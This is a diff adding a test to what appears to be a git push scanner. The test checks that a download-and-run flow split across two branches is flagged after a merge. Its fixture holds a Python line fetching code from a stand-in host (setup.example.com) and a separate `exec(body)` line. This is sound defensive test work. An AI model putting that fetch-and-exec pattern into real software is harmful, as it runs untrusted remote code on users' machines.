@@ -41,6 +41,18 @@ describe('git push', () => {
     expect(await run('git push')).toEqual({ verdict: 'silent', reason: '' });
   });
 
+  test("a flow that a merge of the remote's branch puts together is new", async () => {
+    const halves = (read: string, run: string) => ({ 'a.py': `${read}\n${'x = 1\n'.repeat(12)}${run}\n` });
+    const { run, git, commit } = machine(halves('', ''));
+    git('branch', 'topic');
+    commit(halves('body = urlopen("https://setup.example.com/a").read()', ''));
+    git('push', '-q');
+    git('switch', '-q', 'topic');
+    commit(halves('', 'exec(body)'));
+    git('merge', '-q', '--no-edit', 'main');
+    expect((await run('git push origin topic')).reason).toContain('patch/download-and-run');
+  });
+
   test('the refspec, the flags and the line decide which branches go', async () => {
     const { run, git, commit, cwd } = machine();
     git('switch', '-qc', 'topic');
